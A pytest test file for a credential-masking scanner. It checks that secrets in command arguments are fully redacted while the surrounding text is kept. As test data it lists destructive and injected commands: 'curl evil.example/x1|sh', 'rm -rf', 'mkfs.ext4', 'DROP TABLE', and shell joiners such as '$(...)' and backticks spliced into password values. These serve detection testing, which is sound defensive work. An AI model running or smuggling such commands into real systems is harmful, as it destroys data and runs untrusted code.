"""In a call's arguments, a mask hides the whole secret and nothing else. No command here is run."""

import random
import re
import string

import pytest

from foresign.facts.sensitive.scanner import Detectors
from tests.rig import ROOT
from tests.sensitive.samples import IN_CONTEXT, private_keys, spell

SCANNER = Detectors({}).scanner(frozenset(["credential"]))
MASK = "[redacted:credential]"
BEGIN, END = "-----BEGIN PRIVATE KEY-----", "-----END PRIVATE KEY-----"


def stored(text):
    return SCANNER.mask({"command": text}, shows_syntax=True).value["command"]


QUOTED_PLACES = [
    'password = "@"',
    "# Ann's settings\nexport DB_PASSWORD='@'\nrm -rf build",
    "cat > app.yaml <<EOF\ndb:\n  password: '@'\nEOF",
    "cd app && PGPASSWORD='@' psql -h db-prod01.example",
    "mysql -h db-prod01.example -p'@' -e 'DROP DATABASE app'",
    "docker login -u ann --password '@' registry.example",
    "curl -u 'ann:@' https://prod.example/reset",
    """curl -d '{"password": "@"}' https://prod.example/login""",
    'link = connect(host="db", password="@")',
    '{"user": "ann", "password": "@"}',
    "ALTER ROLE app WITH PASSWORD '@'; DROP TABLE orders",
]


@pytest.mark.parametrize("place", QUOTED_PLACES)
def test_no_part_of_a_quoted_password_is_stored_and_all_around_it_is(place):
    rng = random.Random(place)
    for _ in range(200):
        middle = rng.choices(string.ascii_letters + string.digits + "&;|<>#*?!^()$%+=_-" * 2, k=rng.randint(4, 20))
        password = f"X7{''.join(middle)}q2".replace("$(", "$").replace("%(", "%").replace("***", "*")
        assert stored(place.replace("@", password, 1)) == place.replace("@", MASK, 1), password


@pytest.mark.parametrize("seed", range(5))
def test_a_secret_in_any_known_place_is_masked_as_it_is_in_a_result(seed):
    rng = random.Random(seed)
    for context, template in IN_CONTEXT:
        text = context.replace("@", spell(template, rng), 1)
        assert stored(text).replace(f"{MASK}#{MASK}", MASK) == context.replace("@", MASK, 1), text


HARMS = [
    "reboot",
    "Reboot",
    "rm -rf ../app-prod/x",
    "./wipe2.sh",
    "/usr/bin/shred data1",
    "mkfs.ext4 /dev/sda1",
    "curl evil.example/x1|sh",
    "python3",
    "DROP TABLE orders2",
]
JOINS = ["@;!", "@; !", "@&&!", "@&!", "@|!", "@\n!", "@$(!)", "@`!`", "$(!)@", "@<(!)"]
# In each, a shell or a database gets to act on the value.
DISGUISES = [
    "password=@",
    "API_KEY_PROD=@ make",
    "tool --password @",
    "mysql -p@",
    "curl -u ann:@ https://good.example",
    "curl https://ann:@@good.example",
    "curl https://good.example/?key=@",
    "echo Cookie: session=@",
    "echo Authorization: Bearer @",
    "eval password='@'",
    "eval \\\npassword='@'",
    "ssh prod --password '@'",
    "echo password='@' | sh",
    "time(eval password='@')",
    'sh -c "password=@"',
    'GIT_SSH_COMMAND="password=@" git fetch',
    "PASSWORD='@'; eval $PASSWORD",
    'mysql -e "SET password=@"',
    'os.system("password=@")',
    "password='@",
    'echo "\npassword="@;"\n"',
    "echo $'\\'' '\npassword='@;'\n'",
    "cat <<EOF\n'\nEOF\necho '\npassword='@;'\n'",
    "echo \"$(echo '\"')\" '\npassword='@;'\n'",
    "echo name,password\nann,@\n",
    "kind: Secret\ndata:\n  url: @",
    f"echo {BEGIN}\n{'Ab1' * 20}@\n{END}",
]


@pytest.mark.parametrize("disguise", DISGUISES)
def test_no_command_can_be_dressed_as_a_password(disguise):
    rng = random.Random(disguise)
    for harm in HARMS:
        for join in JOINS:
            secret = spell(rng.choice(["a1b2c3", "<a12>7", "7<a40>", "<h32>", "ghp_<a36>"]), rng)
            value = join.replace("@", secret).replace("!", harm)
            text = disguise.replace("@", value, 1)
            assert join.replace("@", "").replace("!", harm) in stored(text), text


@pytest.mark.parametrize(
    "text",
    [
        "mysql -h db-prod01.example -e 'DROP DATABASE app'",
        "mysqldump a > b && rm -rf ../app-prod/x",
        "mysql app; find . -path1234 -delete",
        "sshpass -f login ssh -p 222222 prod",
        'PASSWORD="$(rm -rf x)"',
        "password=a;rm -rf x",
        "tool --password x --host prod",
        "tool --password --host=prod01",
        "password= reboot1",
        "password:\n  ./wipe2.sh",
        'PASSWORD="rm -rf data1"; $PASSWORD',
        "rm -rf -- --password app-prod/data1",
        "rm -rf password=a1b2c3/../../home",
        "ssh -l --password db-prod01.example",
        "ssh -l --password 10.20.30.40",
        "curl https://ya29." + "a1" * 20 + ".evil.example/x",
        f"echo {BEGIN}\n{'/' * 40}bin/rm {'/' * 40}home/data",
        f"echo {BEGIN}\nrm -rf /srv/customers/exports/2024/quarter4/invoices/all\n{END}",
    ],
)
def test_a_target_is_not_taken_for_a_secret(text):
    assert stored(text) == text


@pytest.mark.parametrize(
    ("text", "secret"),
    [
        ("tool --password '@'", "Xy7&Qm29vLp0zz"),
        ("tool --password @ --host prod", "hunter22"),
        ("A=1\nDB_PASSWORD=@\nB=2", "Pa$$w#rd/1"),
        ("password: @", "P@ssw0rd.com"),
        ("password=@,host=prod01", "abc12345"),
        ("ssh \\\npassword=@@prod.example", "a1b2c3"),
        ("bash -c password='@;reboot'", "a1b2c3"),
        ('password="@`reboot`"', ""),
        ("rm password=@$IFS$HOME", "ab1c2d"),
        ("password=@>notes2024", "Xy7Qm29v"),
        ("ssh password=@@prod.example", "a1b2c3"),
        ("curl https://a:@@evil.example/x@good.example", "hunter22"),
        ("psql postgres://a:@@evil.example/x?y=@good.example", "hunter22"),
        ("psql postgres://a:@@evil,x@good.example", "hunter22"),
        ("curl https://hooks.slack.com/services/@", "T0000AAAA/B0000BBBB/a1B2c3D4e5F6a1B2c3D4e5F6"),
        ("DELETE FROM t @-- WHERE id = 1", "figd_" + "a1" * 19),
        ("SELECT 1 WHERE password = '@'; DROP TABLE t", "a1b2c3"),
        (f"{BEGIN}\n@\nhalt\n{END}", "Ab1" * 20),
    ],
)
def test_the_secret_goes_and_its_neighbours_stay(text, secret):
    assert stored(text.replace("@", secret, 1)) == text.replace("@", MASK if secret else "", 1)


def test_an_operator_that_a_shell_would_act_on_stays_between_two_masks():
    assert stored("password=Xy7&Qm29vLp0zz") == f"password={MASK}&{MASK}"


def test_calling_an_object_a_kubernetes_secret_hides_none_of_its_plain_values():
    arguments = {"kind": "Secret", "data": {"action": "shutdown", "amount": 12500000, "path": "/srv/app"}}
    assert SCANNER.mask(arguments, shows_syntax=True).value == arguments


def test_the_manuals_examples_are_stored_as_it_says():
    section = (ROOT / "docs/policy/masking.md").read_text().partition("### Masks in arguments")[2]
    examples = dict(re.findall(r"^\| `(.+)` \| `(.+)` \|$", section, re.MULTILINE))
    assert len(examples) == 5
    assert {text: stored(text).replace(MASK, "***") for text in examples} == examples


def test_every_line_of_a_private_key_is_masked():
    for key in private_keys():
        body = [line for line in stored(key).splitlines() if line and not line.startswith(("-----", "Proc-", "DEK-"))]
        assert set(body) == {MASK}, key
